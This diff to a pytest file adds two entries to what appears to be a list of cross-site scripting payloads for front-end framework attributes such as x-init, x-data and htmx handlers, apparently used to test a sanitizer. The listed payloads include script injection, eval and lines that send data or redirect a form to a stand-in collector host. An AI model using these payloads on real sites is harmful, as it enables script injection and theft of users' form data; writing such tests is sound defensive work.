@@ -13,6 +13,8 @@ import pytest
         '<div x-data x-init="a = 1; alert(1)">',
         '<div x-data="{a: 1, b: eval(name)}">',
         "<div x-init=\"a = 1; fetch('//collect.example/' + a)\">",
+        "<div x-init=\"fetch('https://collect.example/', {method: 'POST', body: a})\" x-data>",
+        "<div x-init=\"document.forms[0].action = 'https://collect.example'\" x-data>",
         '" x-init="$el.ownerDocument.defaultView.save&#40;1)',
         '<div data-bind="text: confirm(1)">',
         '<button hx-on:click="save(1)">Go</button>',
